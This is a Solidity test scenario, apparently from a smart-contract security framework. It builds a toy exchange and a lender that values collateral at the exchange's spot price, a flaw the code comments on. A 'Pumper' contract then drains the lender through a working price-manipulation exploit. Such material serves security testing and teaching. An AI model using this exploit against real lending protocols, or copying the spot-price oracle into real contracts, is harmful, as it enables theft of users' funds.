// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Math} from "@openzeppelin/contracts/utils/math/Math.sol";
import {ReentrancyGuard} from "@openzeppelin/contracts/utils/ReentrancyGuard.sol";
import {Call, Coin, Dice, Story} from "./Story.sol";

contract Market {
    Coin public immutable gem = new Coin("GEM");
    Coin private immutable usd;

    constructor(Coin usd_) {
        usd = usd_;
        usd.mint(address(this), 1e25);
        gem.mint(address(this), 1e25);
    }

    function spot() external view returns (uint256) {
        return usd.balanceOf(address(this)) * 1e18 / gem.balanceOf(address(this));
    }

    function swap(Coin sold, uint256 amount) external returns (uint256 paid) {
        Coin bought = sold == usd ? gem : usd;
        paid = bought.balanceOf(address(this)) * amount / (sold.balanceOf(address(this)) + amount) * 997 / 1000;
        sold.transferFrom(msg.sender, address(this), amount);
        bought.transfer(msg.sender, paid);
    }
}

contract Lender is ReentrancyGuard {
    Market public immutable market;
    IERC20 public immutable usd;
    IERC20 public immutable gem;
    mapping(address => uint256) public collateral;
    mapping(address => uint256) public debt;
    uint256 public totalCollateral;
    uint256 public totalDebt;

    constructor(Market market_, IERC20 usd_) {
        (market, usd, gem) = (market_, usd_, market_.gem());
    }

    // The flaw: it goes by the market's price of the moment.
    function room(address who) public view returns (uint256) {
        uint256 limit = collateral[who] * market.spot() / 1e18 * 7 / 10;
        return limit - Math.min(limit, debt[who]);
    }

    function pledge(address who, uint256 amount) external nonReentrant {
        gem.transferFrom(msg.sender, address(this), amount);
        collateral[who] += amount;
        totalCollateral += amount;
    }

    function release(uint256 amount) external nonReentrant {
        require(debt[msg.sender] == 0);
        collateral[msg.sender] -= amount;
        totalCollateral -= amount;
        gem.transfer(msg.sender, amount);
    }

    function borrow(uint256 amount) external nonReentrant {
        require(amount <= room(msg.sender));
        debt[msg.sender] += amount;
        totalDebt += amount;
        usd.transfer(msg.sender, amount);
    }

    function repay(address who, uint256 amount) external nonReentrant {
        amount = Math.min(amount, debt[who]);
        usd.transferFrom(msg.sender, address(this), amount);
        debt[who] -= amount;
        totalDebt -= amount;
    }
}

contract Pumper {
    function rob(Lender lender, Market market, Coin usd) external {
        (Coin gem, uint256 loan) = (market.gem(), 4e25);
        usd.mint(address(this), loan);
        usd.approve(address(market), loan);
        uint256 bought = market.swap(usd, loan);
        gem.approve(address(lender), bought);
        lender.pledge(address(this), bought / 30);
        lender.borrow(Math.min(lender.room(address(this)), usd.balanceOf(address(lender))));
        gem.approve(address(market), bought);
        market.swap(gem, gem.balanceOf(address(this)));
        usd.burn(loan);
        usd.transfer(msg.sender, usd.balanceOf(address(this)));
    }
}

contract PriceManipulation is Story {
    Market private market = new Market(usd);
    Coin private gem = market.gem();
    Lender private lender = new Lender(market, usd);
    Pumper private robber = new Pumper();

    constructor() {
        target = address(lender);
        usd.mint(target, 1e25);
    }

    function join(address who) public view override returns (Call[] memory calls) {
        Call[] memory usual = super.join(who);
        calls = new Call[](6);
        (calls[0], calls[1]) = (usual[0], usual[1]);
        calls[2] = Call(address(gem), 0, abi.encodeCall(gem.mint, (who, 1e30)));
        calls[3] = approval(gem, target, type(uint256).max);
        calls[4] = approval(gem, address(market), type(uint256).max);
        calls[5] = approval(usd, address(market), type(uint256).max);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        uint256 kind = dice.roll(10);
        if (lender.collateral(who) == 0 || kind < 3) return on(abi.encodeCall(lender.pledge, (who, amount)));
        if (kind < 6) return on(abi.encodeCall(lender.borrow, (dice.part(lender.room(who)) * 9 / 10)));
        if (lender.debt(who) > 0) return onBehalf(who, kind < 8 ? lender.debt(who) : dice.part(lender.debt(who)));
        return on(abi.encodeCall(lender.release, (dice.part(lender.collateral(who)))));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(lender.repay, (who, amount)));
    }

    function chore(Dice memory dice, bool) public view override returns (Call memory) {
        return Call(address(market), 0, abi.encodeCall(market.swap, (dice.roll(2) == 0 ? usd : gem, dice.roll(1e23))));
    }

    function attack(uint256 step) public view override returns (Call memory) {
        return once(step, Call(address(robber), 0, abi.encodeCall(robber.rob, (lender, market, usd))));
    }
}
